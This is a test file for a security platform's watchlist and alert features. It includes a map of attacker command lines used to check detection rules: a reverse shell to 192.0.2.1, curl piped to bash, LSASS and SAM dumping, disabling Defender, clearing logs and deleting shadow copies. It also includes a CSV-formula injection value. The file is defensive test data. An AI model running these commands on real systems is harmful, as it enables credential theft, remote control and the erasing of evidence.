import { afterAll, beforeAll, expect, test } from 'vitest';
import { STARTER_REPORTS } from '../../server/local/watchlists/starter-feed';
import { searchAlerts, setAutoClose } from '../../shared/api/alerts';
import * as api from '../../shared/api/watchlists';
import { hitsQuery, readHitTag } from '../../shared/watchlists/hits';
import { problemOfIoc } from '../../shared/watchlists/iocs';
import { Merlon } from '../support/merlon';
import { searchesOf } from '../support/search';
import { connect, event, launch, md5Of, proc, SERVER, sha256Of } from '../support/telemetry';
import { backedBy, startVendor } from '../support/vendor';
import { listIoc, queryIoc, watch } from '../support/watchlists';

let merlon;
beforeAll(async () => void (merlon = await Merlon.start()));
afterAll(() => merlon.remove());

const explorer = proc('explorer.exe');
const run = (name, second, more) => launch(proc(name, explorer, more), second);
const alertsIn = async (org) => (await merlon.call(searchAlerts, { org, body: { rows: 2000 } })).results;
const processesIn = async (org, query) =>
  (await searchesOf(merlon, org).rows('processes', { query })).results;

test('hits and alerts come once each, from history and from imports, and outlast a restart', async () => {
  const records = [run('tool.exe', 1), run('other.exe', 2)];
  const org = await merlon.tenantWith(records);
  const { params, evaluate } = await watch(merlon, org, [
    queryIoc('process_name:tool.exe'),
    listIoc('md5', [md5Of('tool.exe')]),
  ]);
  expect(await Promise.all([evaluate(), evaluate()])).toMatchObject([
    { hits: 1, alerts: 1 },
    { hits: 0, alerts: 0 },
  ]);
  const [alert] = await alertsIn(org);
  expect(alert).toMatchObject({
    type: 'WATCHLIST',
    severity: 7,
    reason: 'Sample report',
    ioc_id: 'query',
    device_name: 'LAPTOP-1',
    watchlists: [{ name: 'Sample list' }],
  });
  expect(await processesIn(org, hitsQuery([params.watchlistId]))).toMatchObject([{ alert_id: [alert.id] }]);
  expect((await searchesOf(merlon, org).rows('observations', { query: '' })).results).toMatchObject([
    { alert_id: [alert.id] },
  ]);

  await merlon.restart();
  await merlon.call(setAutoClose, { org, body: { threat_id: [alert.threat_id], state: 'DISMISSED' } });
  expect((await merlon.import(org, [...records, run('tool.exe', 3)])).detected).toMatchObject({
    hits: 1,
    alerts: 1,
  });
  expect((await merlon.import(org, records)).detected).toBeUndefined();
  expect((await alertsIn(org)).map(({ workflow }) => workflow.status).sort()).toEqual(['CLOSED', 'OPEN']);

  // A second watchlist with the same report has hits of its own, but the processes have their alerts.
  const twin = await merlon.call(api.createWatchlist, {
    org,
    body: { name: 'Twin', tags_enabled: true, alerts_enabled: true, report_ids: [params.reportId] },
  });
  expect(await merlon.call(api.evaluateWatchlist, { org, body: { watchlist_id: twin.id } })).toMatchObject({
    hits: 2,
    alerts: 0,
  });
});

test('what is disabled finds nothing, and hits and alerts are switched apart', async () => {
  const org = await merlon.tenantWith([run('a.exe', 1), run('b.exe', 2)]);
  const { params, evaluate } = await watch(
    merlon,
    org,
    [queryIoc('process_name:a.exe', 'a'), queryIoc('process_name:b.exe', 'b')],
    { tags_enabled: false },
  );
  const ask = (call, more) => merlon.request(call, { org, params: { ...params, ...more } });
  await ask(api.ignoreReport);
  expect(await evaluate()).toMatchObject({ hits: 0 });
  await ask(api.heedReport);
  await ask(api.ignoreIoc, { iocId: 'a' });
  expect(await evaluate()).toMatchObject({ hits: 1, alerts: 1 });
  expect(await processesIn(org, hitsQuery([params.watchlistId]))).toEqual([]);

  await ask(api.disableAlerts);
  expect(
    (await merlon.request(api.evaluateWatchlist, { org, body: { watchlist_id: params.watchlistId } })).json
      .error_code,
  ).toBe('WATCHLIST_OFF');
  await ask(api.enableTags);
  await ask(api.heedIoc, { iocId: 'a' });
  expect(await evaluate()).toMatchObject({ hits: 1, alerts: 0 });
  expect(await processesIn(org, hitsQuery([params.watchlistId], params.reportId))).toHaveLength(2);
  await ask(api.enableAlerts);
  expect((await merlon.import(org, [run('c.exe', 1)])).detected).toBeUndefined();
  expect(await evaluate()).toMatchObject({ hits: 0, alerts: 1 });
});

test('lists of thousands and patterns match as a search would, and the alert names what matched', async () => {
  const [one, two, three] = ['one.exe', 'two.exe', 'three.exe'].map((name) => proc(name, explorer));
  const org = await merlon.tenantWith([
    run('bad.exe', 1),
    run('x7f3a9.scr', 2),
    connect(one, 3, 'cdn.Bad.example', '192.0.2.1'),
    connect(two, 4, 'notbad.example', '198.51.100.77'),
    connect(three, 5, 'badxexample.test', '192.0.2.2'),
  ]);
  const many = (make) => Array.from({ length: 9990 }, (_, index) => make(index));
  const { evaluate } = await watch(merlon, org, [
    ...many((index) => listIoc('process_hash', [sha256Of(`none ${index}`)], `hash-${index}`)),
    listIoc('process_hash', [sha256Of('bad.exe').toUpperCase()], 'the-hash'),
    listIoc('netconn_domain', [...many((index) => `host${index}.example`), 'bad.example']),
    listIoc('netconn_ipv4', ['203.0.113.1', '198.51.100.0/24']),
    { id: 'random', match_type: 'regex', field: 'process_name', values: ['[a-z0-9]{6}\\.scr'] },
  ]);
  expect(await evaluate()).toMatchObject({ hits: 4, alerts: 4 });
  expect(Object.fromEntries((await alertsIn(org)).map(({ ioc_id, ioc_hit }) => [ioc_id, ioc_hit]))).toEqual({
    'the-hash': `process_hash:${sha256Of('bad.exe')}`,
    netconn_domain: 'netconn_domain:bad.example',
    netconn_ipv4: 'netconn_ipv4:198.51.100.0\\/24',
    random: 'process_name:c\\:\\\\windows\\\\x7f3a9.scr',
  });
});

test('a run raises at most 1,000 alerts for a report, and the next raises the rest, classified', async () => {
  const elsewhere = proc('explorer.exe', undefined, { device: SERVER });
  const common = [
    ...Array.from({ length: 1000 }, (_, second) => run('busy.exe', second)),
    launch(proc('busy.exe', elsewhere), 1),
  ];
  const org = await merlon.tenantWith([...common, run('rare.exe', 1)]);
  const { evaluate } = await watch(merlon, org, [queryIoc('parent_name:explorer.exe')], {
    alert_classification_enabled: true,
  });
  expect([await evaluate(), await evaluate()]).toEqual([
    { hits: 1002, alerts: 1000, is_capped: true },
    { hits: 0, alerts: 2, is_capped: false },
  ]);
  const anomalous = (await alertsIn(org)).filter(
    (alert) => alert.ml_classification_final_verdict === 'ANOMALOUS',
  );
  expect(anomalous.map(({ process_name }) => process_name)).toEqual(['c:\\windows\\rare.exe']);
});

test.each([
  [[], 'A report needs an indicator.'],
  [[queryIoc('powershell')], 'Give every value a field'],
  [[queryIoc('*:*')], 'every process'],
  [[queryIoc('proces_name:a')], 'proces_name'],
  [[queryIoc('process_name:a'), queryIoc('process_name:b')], 'Indicator 2: The id query is used twice.'],
  [[{ ...queryIoc('a:b'), values: ['process_name:a', 'process_name:b'] }], 'exactly one value'],
  [[listIoc(null, ['a'], 'a')], 'It needs a field.'],
  [[listIoc('process_hash', ['1.2E+31'])], 'is not an MD5'],
  [[listIoc('netconn_ipv4', ['300.1.1.1'])], '300.1.1.1'],
  [
    [{ id: 'a', match_type: 'regex', field: 'process_name', values: ['a{2000}'] }],
    'Indicator 1: The pattern cannot be used',
  ],
])('an unsound report is refused: %j', async (iocs_v2, words) => {
  await merlon.import('RULES', [launch(proc('a.exe', explorer, { guid: 'one' }), 1)]);
  const { status, json } = await merlon.request(api.createReport, {
    org: 'RULES',
    body: { title: 'A', severity: 1, iocs_v2 },
  });
  expect([status, json.message]).toEqual([400, expect.stringContaining(words)]);
});

test('a feed’s report cannot be changed, a report leaves its watchlists, and an unsubscribed tenant stays so', async () => {
  const org = await merlon.tenantWith([run('a.exe', 1)]);
  const [starter] = (await merlon.call(api.listWatchlists, { org })).results;
  expect(starter).toMatchObject({ tags_enabled: true, alerts_enabled: false });
  expect(
    (
      await merlon.request(api.createWatchlist, {
        org,
        body: { name: 'Again', classifier: starter.classifier },
      })
    ).status,
  ).toBe(409);
  expect(
    (await merlon.request(api.deleteReport, { org, params: { reportId: 'MerlonStarter-psexec' } })).status,
  ).toBe(409);
  const { params } = await watch(merlon, org, [queryIoc('process_name:a.exe')]);
  expect(
    (await merlon.request(api.getReport, { org: await merlon.tenantWith([run('a.exe', 1)]), params })).status,
  ).toBe(404);
  await merlon.call(api.deleteReport, { org, params });
  await merlon.call(api.deleteWatchlist, { org, params: { watchlistId: starter.id } });
  await merlon.import(org, [run('b.exe', 2)]);
  expect((await merlon.call(api.listWatchlists, { org })).results).toMatchObject([
    { name: 'Sample list', report_ids: [] },
  ]);
});

/** For each starter rule, a process that it must find. Before `>` stands the parent. */
const ATTACKS = {
  'office-shell': 'winword.exe>cmd.exe /c a',
  'server-shell': 'w3wp.exe>cmd.exe /c a',
  'encoded-powershell': 'powershell.exe -EncodedCommand AAAA',
  'powershell-download': 'powershell.exe (New-Object Net.WebClient).DownloadString("http://a.example")',
  'hidden-powershell': 'powershell.exe -WindowStyle Hidden -File a.ps1',
  'script-from-profile': 'wscript.exe "C:\\Users\\a\\AppData\\Local\\Temp\\a.js"',
  'mshta-remote': 'mshta.exe https://a.example/a.hta',
  'regsvr32-scriptlet': 'regsvr32.exe /s /i:http://a.example/a.sct scrobj.dll',
  'rundll32-script': 'rundll32.exe javascript:"\\..\\mshtml"',
  'msiexec-remote': 'msiexec.exe /q /i https://a.example/a.msi',
  'certutil-fetch': 'certutil.exe -urlcache -f http://a.example/a a',
  'bitsadmin-fetch': 'bitsadmin.exe /transfer a http://a.example/a c:\\a',
  'temp-program': 'c:\\users\\a\\appdata\\local\\temp\\a.exe',
  'misplaced-system-file': 'c:\\programdata\\svchost.exe',
  'task-created': 'schtasks.exe /Create /TN a /TR a.exe',
  'service-created': 'sc.exe create a binPath= a.exe',
  'account-added': 'net.exe user a b /add',
  'admin-added': 'net1.exe localgroup Administrators a /add',
  'lsass-dump': 'rundll32.exe C:\\Windows\\System32\\comsvcs.dll, MiniDump 712 a full',
  'hive-saved': 'reg.exe save HKLM\\SAM a',
  'ntds-copied': 'ntdsutil.exe "ac i ntds" "ifm" "create full c:\\a"',
  'admins-listed': 'net.exe group "Domain Admins" /domain',
  'trusts-listed': 'nltest.exe /dclist:a',
  'wmi-remote': 'wmic.exe /node:a process call create a.exe',
  psexec: 'psexesvc.exe>whoami.exe',
  'defender-off': 'powershell.exe Set-MpPreference -DisableRealtimeMonitoring $true',
  'log-cleared': 'wevtutil.exe cl Security',
  'recovery-removed': 'vssadmin.exe delete shadows /all',
  'reverse-shell': '/bin/bash -c exec 5<>/dev/tcp/192.0.2.1/443',
  'piped-download': '/bin/sh -c curl -s http://a.example/a | bash',
};

const HARMLESS = [
  'powershell.exe -ExecutionPolicy Bypass -File a.ps1',
  'schtasks.exe /query',
  'net.exe user',
  'vssadmin.exe list shadows',
  'svchost.exe -k netsvcs',
  'reg.exe query HKLM\\SAM',
  '/bin/sh -c curl a | shasum',
];

test('each starter rule is sound and finds its attack, and none finds ordinary work', async () => {
  function processOf(line) {
    const [, parent, cmdline, program] = /^(?:(\w+\.exe)>)?((\S+).*)$/.exec(line);
    return proc(program, parent ? proc(parent) : explorer, {
      cmdline,
      ...(/[\\/]/.test(program) && { path: program }),
    });
  }
  const attackers = Object.entries(ATTACKS).map(([id, line]) => [id, processOf(line)]);
  const [writer, harmless] = [proc('writer.exe', explorer), HARMLESS.map(processOf)];
  const org = await merlon.tenantWith([
    ...[...attackers.map(([, process]) => process), ...harmless].map((process, second) =>
      launch(process, second),
    ),
    event('regmod', writer, 1, {
      regmod_name: '\\registry\\machine\\software\\microsoft\\windows\\currentversion\\run\\a',
    }),
    event('filemod', writer, 2, {
      filemod_name: 'c:\\programdata\\microsoft\\windows\\start menu\\programs\\startup\\a.lnk',
    }),
  ]);
  const found = await processesIn(org, 'watchlist_hit:*');
  const rulesOf = ({ guid }) =>
    (found.find(({ process_guid }) => process_guid === guid)?.watchlist_hit ?? []).map((tag) =>
      readHitTag(tag).report_id.replace('MerlonStarter-', ''),
    );
  const expected = [...attackers, ['run-key', writer], ['startup-folder', writer]];
  expect(expected.filter(([id, process]) => !rulesOf(process).includes(id)).map(([id]) => id)).toEqual([]);
  expect(expected.map(([id]) => id).sort()).toEqual(STARTER_REPORTS.map(({ id }) => id).sort());
  expect(harmless.flatMap(rulesOf)).toEqual([]);
  expect(STARTER_REPORTS.flatMap(({ iocs_v2: [ioc] }) => problemOfIoc(ioc, true) ?? [])).toEqual([]);
});

test('a linked tenant’s reports are gathered by public calls, and exported without formulas', async () => {
  const own = await merlon.tenantWith([run('a.exe', 1)]);
  const { params } = await watch(merlon, own, [queryIoc('process_name:a.exe')], { title: '=cmd|calc' });
  const vendor = await startVendor(backedBy(merlon, own));
  await merlon.link('FAR', vendor);
  const { results } = await merlon.call(api.gatherReports, { org: 'FAR' });
  expect([results.length, vendor.requests.filter(({ url }) => url.includes('threathunter')).length]).toEqual([
    STARTER_REPORTS.length + 1,
    4,
  ]);
  const csv = await merlon.call(api.exportReports, {
    org: 'FAR',
    body: { criteria: { watchlist_id: [params.watchlistId] } },
  });
  expect(csv.trim().split('\r\n').slice(1)).toEqual([
    expect.stringContaining(`${params.reportId},'=cmd|calc,7,Why`),
  ]);
  vendor.close();
});
